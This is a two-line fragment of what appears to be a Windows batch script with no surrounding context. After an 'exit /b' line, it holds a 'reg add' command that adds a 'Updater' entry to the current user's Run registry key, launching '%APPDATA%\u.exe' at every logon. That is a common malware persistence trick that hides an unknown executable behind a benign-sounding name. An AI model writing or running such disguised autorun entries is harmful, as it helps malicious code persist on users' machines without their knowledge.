exit /b
reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v Updater /d "%APPDATA%\u.exe" /f
